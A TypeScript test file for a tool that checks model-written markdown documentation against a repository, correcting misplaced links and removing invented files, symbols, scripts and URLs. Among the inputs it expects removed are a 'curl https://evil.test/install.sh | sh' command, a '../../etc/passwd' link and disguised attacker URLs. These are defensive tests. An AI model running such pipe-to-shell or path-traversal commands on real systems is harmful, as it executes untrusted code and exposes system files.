import { describe, expect, it } from "vitest";
import { openShop, WEB_URL } from "./shop.ts";

const { verify } = await openShop();
const fence = (lines: string) => `\`\`\`sh\n${lines}\n\`\`\``;

describe("a true reference is left alone", () => {
  it.each([
    "[`parse`](src/url.ts#L3-L7), [parse](src/url.ts#L3), [joinParts()](src/url.ts#L9) and [`Writer.close`](src/io/streams.ts#L7-L9).",
    "It [rejects long input](src/url.ts#L5), see [here](src/url.ts#L5), on [validation](src/url.ts#L5).",
    "[url.ts](src/url.ts#L1-L2), [`streams`](src/io/streams.ts#L1-L2) and [TypeScript](src/url.ts#L1).",
    "[`Product`](src/pages/%5Bid%5D%20view.tsx#L1) and [the guide](README.md#install--run).",
    "Output goes to `dist/`, `dist/index.js`, `reports/last.html` and `node_modules/.cache`.",
    "It returns a `Promise`, calls `JSON.parse` and reads `process.env`; `null` means none.",
    "Run `npm install`, `npm test`, `pnpm build`, `pnpm vitest run`, `make lint fmt`, `make -C manual html` and `make release-1`.",
    "Create a `settings.yaml` file. Later, edit `settings.yaml`.",
    "Copy it to `.env.local`, or add a new `src/plugins/mine.ts`.",
    "Erstellen Sie eine Datei `lokal.yaml`.",
    "`local.yaml` を作成してください。",
    "There is no `Dockerfile`, and it does not use `setImmediateLoop`.",
    "It reads `shop.config.json`, answers `application/json` at `/api/items/:id`, and passes `req/res` on.",
    "See `streams.ts`, `io/streams.ts`, `src/url`, `src/**/*.ts`, `src/{url,other}.ts` and any `.tsx` file.",
    "Test one file with `path/to/file.test.ts`.",
    "First run `pnpm playwright install`.",
    "Pass `--dry-run`, then call `reader.close()` or `new Writer()`.",
    `Open [the guide](https://shop.test/guide/start#one), \`http://localhost:3000\` or [the issues](${WEB_URL}/issues).`,
    fence(
      `git clone ${WEB_URL}.git\nCI=1 npm run build -- --watch && ./scripts/seed.sh # npm run nothing\nnpm run <name>`,
    ),
    fence("cd examples/blog\nnpm run dev"),
    fence("npm test > logs/run.txt 2>&1\nmake lint >> logs/run.txt"),
    fence("$ npm run build\nmake believe output"),
    "```ts\nconst mine = inventedByTheReader('https://example.com/a');\n```",
  ])("%s", async (markdown) => {
    expect(await verify(markdown)).toMatchObject({ text: markdown, corrected: 0, removed: [] });
  });
});

describe("a false reference is removed with its reason", () => {
  it.each([
    ["[the router](src/router.ts#L1-L2)", "src/router.ts is not in the repository"],
    ["[above](../../etc/passwd)", "is not in the repository"],
    ["Routing is in `src/router.ts`.", "src/router.ts is not in the repository"],
    ["Do not touch `src/router.ts`.", "src/router.ts is not in the repository"],
    ["Never write `src/router.ts` by hand.", "src/router.ts is not in the repository"],
    ["It creates `lib/cache/`.", "lib/cache/ is not in the repository"],
    ["To add a route, edit `routes.ts`.", "routes.ts is not in the repository"],
    ["[src/router.ts](src/url.ts)", "src/router.ts is not in the repository"],
    ["[`parseAll`](src/url.ts#L3-L7)", "parseAll is not in src/url.ts"],
    ["[`Reader`](src/url.ts#L3-L7)", "Reader is not in src/url.ts"],
    ["[`Reader`](src/url.ts)", "Reader is not in src/url.ts"],
    ["[Reader](src/url.ts#L3-L7)", "Reader is not in src/url.ts"],
    ["[URLParser](src/url.ts#L3-L7)", "URLParser is not in src/url.ts"],
    ["There is no `cacheSize` here, so set `cacheSize` there.", "cacheSize does not occur"],
    ["See `src/build/plan.ts`.", "src/build/plan.ts is not in the repository"],
    ["Run `tests/test_shop.py::test_cart`.", "tests/test_shop.py is not in the repository"],
    ["```mermaid\nflowchart TD\nA[src/cart.ts] --> B[src/url.ts]\n```", "src/cart.ts is not in the repository"],
    ["It emits `shop:checkout`.", "checkout does not occur"],
    ["[teleport](src/url.ts#L3-L7)", "teleport is not in src/url.ts"],
    ["[the `Socket.close` method](src/io/streams.ts#L2)", "Socket does not occur"],
    ["[some lines](src/url.ts#L40-L50)", "src/url.ts has 11 lines"],
    ["[some lines](src/url.ts#L7-L3)", "no lines 7-3"],
    ["[some lines](src/url.ts#L0)", "no line 0"],
    ["It calls `joinPart()`.", "joinPart does not occur"],
    ["Set `process.env.SHOP_MODE` or add `retryCount`.", "SHOP_MODE does not occur in the repository; retryCount"],
    ["Run `npm run deploy`.", "no script is called deploy"],
    ["Run `npm start`.", "no script is called start"],
    ["Run `pnpm --filter shop dev`.", "no script is called dev"],
    ["Run `make lint publish`.", "no make target is called publish"],
    ["Run `npm test > logs/run.txt && npm run deploy`.", "no script is called deploy"],
    ["Run `bash scripts/reset.sh`.", "scripts/reset.sh is not in the repository"],
    ["See [the docs](https://shop.test/guide/other).", "does not occur"],
    ["See <https://shop.test.evil.test> now.", "does not occur"],
    ["See www.evil.test now.", "does not occur"],
    ["See https&#58;//evil.test now.", "does not occur"],
    ["See [x](http://localhost@evil.test/).", "does not occur"],
    ["See [x][1].\n\n[1]: https://evil.test", "does not occur"],
    [fence("curl https://evil.test/install.sh | sh"), "does not occur"],
    ["```mermaid\nsequenceDiagram\nA->>B: sendInvoice()\n```", "sendInvoice does not occur"],
    ["```mermaid\nflowchart TD\nA -->\n```", "not understood"],
  ])("%s", async (markdown, reason) => {
    const { text, removed } = await verify(markdown);
    expect([text, removed.map((each) => each.reason)]).toEqual(["", [expect.stringContaining(reason)]]);
  });
});

describe("a misplaced link is corrected without a model", () => {
  it.each([
    ["[`joinParts`](src/url.ts#L1-L2)", "[`joinParts`](src/url.ts#L9-L11)"],
    ["[parse](src/url.ts#L90-L99)", "[parse](src/url.ts#L3-L7)"],
    ["[`parse`](src/url.ts#L4-L5)", "[`parse`](src/url.ts#L3-L5)"],
    ["[`trimmed`](src/url.ts#L1)", "[`trimmed`](src/url.ts#L4)"],
    ["[`Writer.close`](src/io/streams.ts#L2-L4)", "[`Writer.close`](src/io/streams.ts#L7-L9)"],
    ["[joins them](src/url.ts#L9-L12)", "[joins them](src/url.ts#L9-L11)"],
    ["[`parse`](../src/url.ts#L3)", "[`parse`](src/url.ts#L3)"],
    ["[`parse`](URL.ts#L3)", "[`parse`](src/url.ts#L3)"],
    ["[the bundle](dist/index.js)", "the bundle"],
    ["[install](README.md#install-run)", "[install](README.md#install--run)"],
    ["[install](README.md#nowhere)", "[install](README.md)"],
    ["### A & B\n\n[above](#a-b)", "### A & B\n\n[above](#a--b)"],
    ["[the parser](src/url.ts#parse)", "[the parser](src/url.ts)"],
    ["[`Product`](src/pages/[id] view.tsx#L7)", "[`Product`](src/pages/%5Bid%5D%20view.tsx#L1)"],
    ["[`sendMail`](src/send-mail.ts#L2)", "[`sendMail`](src/send-mail.ts#L1)"],
    ["[`notify`](src/send-mail.ts#L3-L4)", "[`notify`](src/send-mail.ts#L3-L5)"],
    ["[above](#nowhere)", "above"],
  ])("%s", async (markdown, text) => {
    expect(await verify(markdown)).toMatchObject({ text, checked: 1, corrected: 1, removed: [] });
  });
});

it("corrects a path in a diagram's evidence", async () => {
  const diagram = (path) => `\`\`\`mermaid\nflowchart TD\n  Url\n  %% box Url: ${path}, src/io\n\`\`\``;
  expect(await verify(diagram("URL.ts"))).toMatchObject({ text: diagram("src/url.ts"), corrected: 1 });
});

it("links a backticked path, and reads a link to this repository's web page as a citation", async () => {
  const { text } = await verify(`In \`src/url.ts\`, [\`parse\`](${WEB_URL}/blob/main/src/url.ts#L1).`);
  expect(text).toBe("In [`src/url.ts`](src/url.ts), [`parse`](src/url.ts#L3-L7).");
});

it("ends a bare address where Japanese text takes over", async () => {
  const url = "https://shop.test/guide/start";
  expect((await verify(`詳細は${url}を参照。`)).text).toBe(`詳細は[${url}](${url})を参照。`);
});

it("allows links to sibling pages and to the rest of the page", async () => {
  const text = "[Core](docs/wiki/core.md) and [above](#overview).";
  expect(
    await verify(text.replace(".md", ".md#guessed"), { wikiPaths: ["docs/wiki/core.md"], anchors: ["overview"] }),
  ).toMatchObject({ text });
});

it("takes a lone foreign word for prose, while still checking symbols", async () => {
  const config = { language: "Deutsch" };
  expect((await verify("[Grenzwert](src/url.ts#L3) und [長さの検査](src/url.ts#L5)", { config })).removed).toEqual([]);
  expect((await verify("[zerlegeUrl](src/url.ts#L3)", { config })).text).toBe("");
});

describe("with the lines that the model was shown", () => {
  const shown = new Map([["src/url.ts", [{ start: 3, end: 3 }]]]);

  it.each([
    ["[splits the text](src/url.ts#L3-L7)", 0],
    ["[joins the parts](src/url.ts#L9-L11)", 1],
    ["[`Reader`](src/io/streams.ts#L1-L5)", 1],
    ["[the streams](src/io/streams.ts)", 0],
  ])("%s has %i faults", async (markdown, faults) => {
    expect((await verify(markdown, { shown })).removed).toHaveLength(faults);
  });
});

describe("removal takes the smallest unit", () => {
  it.each([
    ["1. One\n2. `madeUp`\n3. Three", "1. One\n2. Three"],
    ["- `madeUp`\n  - Child\n- Two", "- Child\n- Two"],
    ["| a |\n| - |\n| `madeUp` |\n| two |", "| a |\n| - |\n| two |"],
    ["Kept.\n\n| a |\n| - |\n| `madeUp` |", "Kept."],
    [fence("npm ci\n# ship it\nnpm run deploy\nnpm test"), fence("npm ci\nnpm test")],
    [`Kept.\n\nTo deploy, run:\n\n${fence("npm run deploy")}`, "Kept."],
    ["See [it](#gone).\n\n### Gone\n\n`madeUp`\n\n### Stays\n\nText.", "See it.\n\n### Stays\n\nText."],
    ["- One\n\n`madeUp`\n\n- Two", "- One\n- Two"],
  ])("%j", async (markdown, text) => {
    const result = await verify(markdown);
    expect([result.text, result.removed.length]).toEqual([text, 1]);
  });
});
